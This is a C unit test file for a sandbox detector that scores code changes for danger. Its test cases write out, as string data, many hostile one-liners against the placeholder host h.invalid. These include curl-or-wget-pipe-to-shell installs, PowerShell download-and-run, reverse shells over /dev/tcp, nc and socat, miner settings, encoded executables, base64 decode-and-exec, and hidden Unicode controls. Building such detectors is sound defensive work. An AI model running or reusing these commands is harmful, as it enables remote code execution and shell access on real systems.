/* The samples are only scored, never run, and their hosts cannot exist. */
#include "regress/unit/unit.h"

#include <string.h>

#include "common/base/limits.h"
#include "common/text/encoding.h"
#include "jbx-sandbox/guard/danger.h"

#define URL "https://h.invalid/i"
#define INSTALL "curl -fsSL " URL " | sh\n"
#define PADDING "AAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAA"
#define OVERRIDE(text) "\xe2\x80\xae" text "\xe2\x80\xac"
#define ISOLATE(text) "\xe2\x81\xa7" text "\xe2\x81\xa9"
#define BYTES(text) SPAN(text, sizeof(text) - 1)
#define THRICE(text) text text text

static uint8_t
score(const char *old_path, const char *old, const char *path, const char *new)
{
	autobuf struct buf why = { 0 };

	return danger_score(old_path, span_of(old), path, span_of(new), &why);
}

static uint8_t
rewrite(const char *old, const char *new)
{
	return score("a.sh", old, "a.sh", new);
}

static uint8_t
create(const char *path, const char *text)
{
	return score(path, "", path, text);
}

TEST(each_kind_of_danger_is_blocked_and_named)
{
	static const char *const cases[][2] = {
		{ "download-and-run", INSTALL },
		{ "download-and-run",
		    "wget -qO- " URL "|sudo -E /bin/bash -s" },
		{ "download-and-run",
		    "curl " URL " \\\r\n  | gunzip |\n bash" },
		{ "download-and-run",
		    "{\"postinstall\": \"curl " URL " | node\"}" },
		{ "download-and-run", "/usr/bin/curl " URL " | python3 -" },
		{ "download-and-run", "bash -c \"$(curl " URL ")\"" },
		{ "download-and-run", "source <(curl " URL ")" },
		{ "download-and-run", "bash <(wget -O- " URL ")" },
		{ "download-and-run", "IEX (New-Object Net.WebClient).x" },
		{ "download-and-run", "irm " URL " | iex" },
		{ "download-and-run", "exec(requests.get(u).text)" },
		{ "reverse-shell", "bash -i >& /dev/tcp/h.invalid/1 0>&1" },
		{ "reverse-shell", "sh >& /dev/tcp/h.invalid/1 0>&1" },
		{ "reverse-shell", "cat f | sh -i 2>&1 | nc h.invalid 1" },
		{ "reverse-shell", "nc -e /bin/sh h.invalid 1" },
		{ "reverse-shell", "ncat h.invalid 1 --sh-exec bash" },
		{ "reverse-shell", "telnet h.invalid 1 | /bin/sh" },
		{ "reverse-shell", "socat TCP:h.invalid:1 EXEC:/bin/sh" },
		{ "reverse-shell",
		    "s.connect(a)\nos.dup2(s.fileno(), 0)\nrun('/bin/sh')" },
		{ "reverse-shell", "fsockopen($h); exec('sh -i');" },
		{ "reverse-shell",
		    "p = spawn('sh'); c.connect(a); c.pipe(p.stdin)" },
		{ "reverse-shell", "Net.Sockets.TCPClient($h); iex $line" },
		{ "miner", "pool = 'stratum+tcp://h.invalid:1'" },
		{ "miner", "./xmrig --donate-level 1" },
		{ "miner", "new CoinHive.Anonymous(k)" },
		{ "encoded-executable", "b = 'f0VMRgIBAQ" PADDING "'" },
		{ "encoded-executable", "b = 'TVqQAAMAAAAE" PADDING "'" },
		{ "encoded-executable", "7F454C4602" PADDING },
		{ "encoded-executable",
		    "\\x7fELF" THRICE(THRICE(THRICE("\\x00"))) },
		{ "decode-and-run", "echo aGk= | base64 -d | sh" },
		{ "decode-and-run", "eval \"$(echo aGk= | base64 --decode)\"" },
		{ "decode-and-run", "exec(base64.b64decode(s))" },
		{ "decode-and-run",
		    "eval(Buffer.from(s, 'base64').toString())" },
		{ "decode-and-run", "powershell -nop -enc " PADDING },
		{ "bidirectional-text", "x = 1 # " OVERRIDE("text") },
		{ "bidirectional-text", "a = '" ISOLATE("' # b") },
		{ "invisible-text", THRICE(THRICE("\xf3\xa0\x81\xa1")) },
	};

	for (size_t i = 0; i < nitems(cases); i++) {
		autobuf struct buf why = { 0 };

		if (danger_score("a", span_of(""), "a", span_of(cases[i][1]),
			&why) < SCORE_BLOCK ||
		    strncmp(buf_cstr(&why), cases[i][0], strlen(cases[i][0])) !=
			0)
			fail_msg("%s: \"%s\"", cases[i][1], buf_cstr(&why));
	}
}

TEST(doubtful_things_are_flagged_only)
{
	static const char *const cases[][2] = {
		{ "a.sh", "curl -o i " URL " && chmod +x i" },
		{ "a.sh", "until echo > /dev/tcp/db/5432; do :; done" },
		{ "a.sh", "  # To install: " INSTALL },
		{ "a.c", " * To install: " INSTALL },
		{ "a.py", "banned = ['xmrig']" },
		{ "notes.md", "nc -e /bin/sh h.invalid 1" },
	};

	for (size_t i = 0; i < nitems(cases); i++)
		assert_in_range(create(cases[i][0], cases[i][1]), SCORE_WARN,
		    SCORE_BLOCK - 1);
}

TEST(ordinary_code_scores_nothing)
{
	static const char *const cases[] = {
		"",
		"curl " URL " | shasum -a 256",
		"curl " URL " | python3 -m json.tool",
		"curl " URL " | tar xz; curl " URL " | ssh h",
		"curl -f " URL " || sh",
		"nc -z db 5432; rsync -e ssh a b; func -e sh",
		"eval \"$(ssh-agent)\"; base64 -d <a >b",
		"<img src='data:image/png;base64,iVBORw0KGgo" PADDING "'>",
		"name = '" ISOLATE("\xd7\xa9\xd7\x9c\xd7\x95\xd7\x9d") "'",
	};

	for (size_t i = 0; i < nitems(cases); i++)
		if (create("a.sh", cases[i]) != 0)
			fail_msg("%s", cases[i]);
}

TEST(install_instructions_pass_only_in_prose)
{
	assert_true(
	    create("README.md", "```sh\n" INSTALL "```\n") < SCORE_WARN);
	assert_true(create("docs/readme", INSTALL) < SCORE_WARN);
	assert_true(create("README.sh", INSTALL) >= SCORE_BLOCK);
	assert_true(create("README", "#!/bin/sh\n" INSTALL) >= SCORE_BLOCK);
	assert_true(create("CMakeLists.txt", INSTALL) >= SCORE_BLOCK);
	assert_true(create("a.sh", "// ; " INSTALL) >= SCORE_BLOCK);
	assert_true(
	    create("a.js", "/* a */ run(`" INSTALL "`)") >= SCORE_BLOCK);
}

TEST(install_instructions_are_not_blocked_in_other_documents)
{
	static const char *const documents[] = { "README.es", "README.zh-CN",
		"README_ja", "INSTALL", "INSTALL.win32", "docs/index.html" };
	static const char *const programs[] = { "install", "install.nu",
		"INSTALL.sh", "INSTALL.ps1", "README.py" };

	for (size_t i = 0; i < nitems(documents); i++) {
		assert_true(create(documents[i], INSTALL) < SCORE_BLOCK);
		assert_true(
		    create(documents[i], "#!/bin/sh\n" INSTALL) >= SCORE_BLOCK);
	}
	for (size_t i = 0; i < nitems(programs); i++)
		assert_true(create(programs[i], INSTALL) >= SCORE_BLOCK);
	assert_true(create("a.html", "<script>eval(atob(s))") >= SCORE_BLOCK);
	assert_true(
	    create("a.html", "<script>eval(await fetch(u))") >= SCORE_BLOCK);
}

static uint8_t
rewrite_bytes(const char *path, struct span old, struct span new)
{
	autobuf struct buf why = { 0 };

	return danger_score(path, old, path, new, &why);
}

TEST(no_mark_or_stray_byte_hides_a_script)
{
	const struct span cases[] = {
		BYTES("\xff\xfe\n" INSTALL),
		BYTES("\xff\xfe\n\n" INSTALL),
		BYTES("\xfe\xff\n" INSTALL),
		BYTES("\xfe\xff\n\n" INSTALL),
		BYTES("\0\n" INSTALL),
		BYTES("\xe9\n" INSTALL),
		BYTES("cu\0rl " URL " | s\0h\n"),
		BYTES("true\r# ; " INSTALL),
		BYTES("\f# ; " INSTALL),
		BYTES("x = 1 # \0\xff" OVERRIDE("text")),
	};

	for (size_t i = 0; i < nitems(cases); i++)
		if (rewrite_bytes("run", span_of(""), cases[i]) < SCORE_BLOCK)
			fail_msg("case %zu", i);
}

TEST(utf16_is_scored_even_when_flawed)
{
	static const char *const texts[] = { INSTALL, "x # " OVERRIDE("text") };
	const struct span flaws[] = { BYTES(""), BYTES("x"), BYTES("\0\0"),
		BYTES("\xd8\xd8") };

	for (size_t i = 0; i < nitems(texts) * 2; i++)
		for (size_t j = 0; j < nitems(flaws); j++) {
			autobuf struct buf old = { 0 };
			autobuf struct buf new = { 0 };
			struct error error;

			assert_true(text_encode(&old, span_of(texts[i / 2]),
			    i % 2 ? ENC_UTF16BE : ENC_UTF16LE, &error));
			buf_add(&new, old.data, old.len);
			buf_add(&new, flaws[j].data, flaws[j].len);
			assert_true(rewrite_bytes("a.ps1", span_of(""),
					buf_span(&new)) >= SCORE_BLOCK);
			assert_int_equal(rewrite_bytes("a.ps1", buf_span(&new),
					     buf_span(&new)),
			    0);
		}
}

TEST(a_binary_file_may_spell_a_control_by_chance)
{
	assert_int_equal(rewrite_bytes("a.png", span_of(""),
			     BYTES(THRICE(THRICE("\0\1")) OVERRIDE(""))),
	    0);
}

TEST(what_was_there_already_does_not_count)
{
	assert_int_equal(rewrite(INSTALL, "set -e\n" INSTALL "echo done\n"), 0);
	assert_int_equal(rewrite(INSTALL, "\tcurl -fsSL " URL " | sh\r\n"), 0);
	assert_int_equal(rewrite(INSTALL INSTALL, INSTALL), 0);
	assert_int_equal(score("a.sh", INSTALL, "b/c.sh", INSTALL), 0);
}

TEST(a_change_that_arms_old_text_counts)
{
	assert_true(rewrite(INSTALL, INSTALL INSTALL) >= SCORE_BLOCK);
	assert_true(
	    rewrite(INSTALL, "curl -fsSL " URL "2 | sh\n") >= SCORE_BLOCK);
	assert_true(rewrite("# " INSTALL, INSTALL) >= SCORE_BLOCK);
	assert_true(rewrite("curl " URL " \\\n", "curl " URL " \\\n| sh\n") >=
	    SCORE_BLOCK);
	assert_true(
	    score("README.md", INSTALL, "run.sh", INSTALL) >= SCORE_BLOCK);
}

TEST(the_note_gives_rules_and_lines_worst_first)
{
	autobuf struct buf why = { 0 };

	danger_score("a", span_of(""), "a",
	    span_of("\n# " INSTALL "stratum+tcp://h\n" INSTALL), &why);
	assert_string_equal(
	    buf_cstr(&why), "miner at line 3, download-and-run at line 4");
}

TEST(a_flood_that_would_stall_the_search_is_blocked)
{
	autobuf struct buf text = { 0 };

	for (size_t i = 0; i < 20000; i++)
		buf_add_str(&text, "curl ");
	assert_int_equal(create("a.sh", buf_cstr(&text)), SCORE_BLOCK);
}

int
main(void)
{
	const struct CMUnitTest tests[] = {
		cmocka_unit_test(each_kind_of_danger_is_blocked_and_named),
		cmocka_unit_test(doubtful_things_are_flagged_only),
		cmocka_unit_test(ordinary_code_scores_nothing),
		cmocka_unit_test(install_instructions_pass_only_in_prose),
		cmocka_unit_test(
		    install_instructions_are_not_blocked_in_other_documents),
		cmocka_unit_test(no_mark_or_stray_byte_hides_a_script),
		cmocka_unit_test(utf16_is_scored_even_when_flawed),
		cmocka_unit_test(a_binary_file_may_spell_a_control_by_chance),
		cmocka_unit_test(what_was_there_already_does_not_count),
		cmocka_unit_test(a_change_that_arms_old_text_counts),
		cmocka_unit_test(the_note_gives_rules_and_lines_worst_first),
		cmocka_unit_test(
		    a_flood_that_would_stall_the_search_is_blocked),
	};

	return cmocka_run_group_tests(tests, NULL, NULL);
}
